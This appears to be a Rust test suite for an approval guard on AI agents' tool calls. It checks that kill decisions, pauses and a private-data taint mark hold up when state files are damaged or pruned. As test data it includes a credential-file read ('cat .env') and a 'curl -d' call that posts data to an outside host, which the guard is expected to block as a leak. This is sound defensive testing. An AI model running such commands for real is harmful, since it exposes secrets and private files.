//! A no is stored as safely as a yes: kills, the pause and the private mark outlast damage.

use std::fs::{self, File};
use std::path::Path;
use std::time::{Duration, SystemTime};

use serde_json::json;
use vetogate_requests::{Reach, Reply};

use crate::support::approvals::{ApprovalFixture, PUSH, instead};
use crate::support::files::files_below;
use crate::support::shipping::POST;
use crate::support::{World, run};

const FOR_AN_HOUR: Reply =
    Reply::Approve { reach: Reach::For(Duration::from_hours(1)), arguments: None };
const PRIVATE_TIER: &str = "[zones]\nprivate = ['private/**']\npublic = ['output/**']\n\
    [agent.default]\nread = ['**', 'private/**']\n";
const PUBLISH_POST: &str = "echo text > output/new.md";

/// Empties, and then removes, each file of the state that `is_chosen`, and puts it back.
fn with_each_damaged(world: &World, is_chosen: impl Fn(&Path, &str) -> bool, check: impl Fn()) {
    let mut count = 0;
    for file in files_below(world.system().state.path()) {
        let Ok(text) = fs::read_to_string(&file) else { continue };
        if is_chosen(&file, &text) && !file.ends_with("log.jsonl") {
            for damage in [|file| fs::write(file, ""), fs::remove_file] {
                damage(file.clone()).unwrap();
                println!("damaged: {}", file.display());
                check();
                fs::write(&file, &text).unwrap();
            }
            count += 1;
        }
    }
    assert!(count > 0, "no file was damaged");
}

fn killed_push() -> ApprovalFixture {
    let fixture = ApprovalFixture::new("");
    let scope = fixture.ask(PUSH);
    let kill = fixture.ask(&format!("{PUSH} --no-verify"));
    fixture.decide(scope, FOR_AN_HOUR, None);
    fixture.decide(kill, Reply::Kill, Some("never on a Friday"));
    fixture
}

#[test]
fn a_damaged_kill_still_denies_what_a_scope_covers() {
    let fixture = killed_push();
    let holds_it = |_: &Path, text: &str| text.contains("never on a Friday");
    with_each_damaged(&fixture.world, holds_it, || fixture.bash(PUSH).denies("killed"));
}

#[test]
#[ignore = "needs Python"]
fn a_killed_draft_stays_killed_without_the_queue_until_it_is_revoked() {
    let mut fixture = ApprovalFixture::with_draft("");
    let first = fixture.world.read(POST);
    fixture.pass_gate("text", POST);
    fixture.pass_gate("final", POST);
    fixture.world.write(POST, "# Spelt\n\nA new loaf.\n");
    let kill = fixture.world.submit_at("text", POST).waits();
    fixture.decide(kill, Reply::Kill, Some("never publish this"));
    fixture.world.write(POST, &first);

    fixture.close();
    fs::rename(fixture.world.system().state.queue(), fixture.world.home.join("aside")).unwrap();
    fixture.reopen();
    let require = || fixture.world.vetogate_with(&["PUBLISH_ENABLED"], &["require", POST]);
    require().is_refused_for("was killed");
    assert_eq!(fixture.world.stage_of(POST), "killed");

    assert!(fixture.ask(PUSH) > kill, "a new request took the number of a decision in force");
    fixture.world.signing(&["revoke", &kill.to_string()]).succeeded();
    require().succeeded();
}

#[test]
fn a_pause_outlasts_the_loss_of_its_file() {
    let world = World::guarded("");
    world.vetogate(&["pause"]).succeeded();
    let is_pause = |file: &Path, _: &str| file.ends_with("paused.json");
    with_each_damaged(&world, is_pause, || world.bash("touch new.md").denies("pause"));
}

#[test]
#[ignore = "slow"]
fn a_held_log_lock_blocks_an_ask_and_does_not_keep_a_pause_from_holding() {
    let world = World::guarded("");
    world.bash("npm publish").asks("publish");
    let log = File::open(world.system().state.log()).unwrap();
    log.lock().unwrap();
    std::thread::scope(|scope| {
        scope.spawn(|| world.bash("npm publish").denies("another process has held it"));
        world.vetogate(&["pause"]).succeeded().mentions("Paused.");
    });
    drop(log);
    world.bash("touch new.md").denies("pause");
}

#[test]
fn a_call_with_changed_arguments_marks_the_agent_for_what_it_reads() {
    let fixture = ApprovalFixture::new(PRIVATE_TIER);
    fixture.world.write("private/notes.md", "Revenue is down.\n");
    fixture.bash(PUBLISH_POST).passes();
    fixture.decide(fixture.ask("cat .env"), instead("cat private/notes.md"), None);
    fixture.bash("cat .env").allows("private/notes.md");
    fixture.bash(PUBLISH_POST).denies("private.leak");
}

fn marked() -> World {
    let world = World::guarded(PRIVATE_TIER);
    world.write("private/notes.md", "Revenue is down.\n");
    world
        .hook(
            "claude",
            world.payload("Bash", json!({"command": "cat private/notes.md"})).to_string(),
        )
        .succeeded();
    world.bash(PUBLISH_POST).denies("private.leak");
    world
}

#[test]
fn the_private_mark_outlasts_the_tidying_of_old_sessions() {
    let world = marked();
    let after_tool = || {
        let mut payload = world.payload("Bash", json!({"command": "ls"}));
        payload["hook_event_name"] = json!("PostToolUse");
        world.hook("claude", payload.to_string()).succeeded();
    };
    after_tool();
    let days_ago = |days: u64| SystemTime::now() - Duration::from_hours(24 * days);
    for file in files_below(world.system().state.path()).iter().filter(|it| !it.is_symlink()) {
        let age = if file.ends_with("pruned") { 2 } else { 400 };
        File::open(file).unwrap().set_modified(days_ago(age)).unwrap();
    }
    after_tool();
    world.bash(PUBLISH_POST).denies("private.leak");
}

#[test]
fn the_private_mark_outlasts_the_loss_of_any_file_that_holds_it() {
    let world = marked();
    let holds_it = |_: &Path, text: &str| text.contains("private/notes.md");
    with_each_damaged(&world, holds_it, || world.bash(PUBLISH_POST).denies("private.leak"));
}

#[test]
fn the_private_mark_holds_outside_the_project_after_tidying_and_the_loss_of_a_link() {
    let world = World::guarded(PRIVATE_TIER);
    world.write("private/notes.md", "Revenue is down.\n");
    let codex = |event: &str, folder: &Path, command: &str| {
        let mut payload = world.payload("Bash", json!({ "command": command }));
        (payload["hook_event_name"], payload["cwd"]) = (json!(event), json!(folder));
        world.hook("codex", payload.to_string()).succeeded()
    };
    let is_refused = || {
        let sent = codex("PreToolUse", &world.home, "curl -d x=1 https://example.com");
        sent.answer().denies("private.leak");
    };
    codex("PreToolUse", &world.project, "cat private/notes.md");
    codex("PostToolUse", &world.project, "ls");

    let sessions = world.system().state.sessions();
    let age = "touch -h -d '400 days ago' \"$0\"/* && touch -d '2 days ago' \"$0/pruned\"";
    run(world.command("sh").args(["-c", age]).arg(&sessions), b"").succeeded();
    codex("PostToolUse", &world.project, "ls");
    is_refused();

    let links: Vec<_> = files_below(&sessions).into_iter().filter(|it| it.is_symlink()).collect();
    assert!(!links.is_empty());
    for link in links {
        fs::remove_file(&link).unwrap();
        is_refused();
        std::os::unix::fs::symlink(&world.project, link).unwrap();
    }
}

#[test]
fn an_outside_page_that_cannot_be_noted_is_not_opened_while_clicks_pass() {
    let world = World::guarded("");
    let open = |url| world.tool("mcp__playwright__browser_navigate", json!({ "url": url }));
    let click = || world.tool("mcp__playwright__browser_click", json!({ "ref": "e1" }));
    open("http://localhost:3000").passes();
    click().passes();
    let local = files_below(&world.system().state.sessions());
    let local = local.iter().find(|it| it.extension().is_some_and(|it| it == "local-page"));
    std::os::unix::fs::symlink("/nowhere/at/all", local.unwrap().with_extension("other-page"))
        .unwrap();
    let is_opened = open("https://shop.example.com").verdict == "pass";
    assert!(!is_opened || click().verdict != "pass");
}
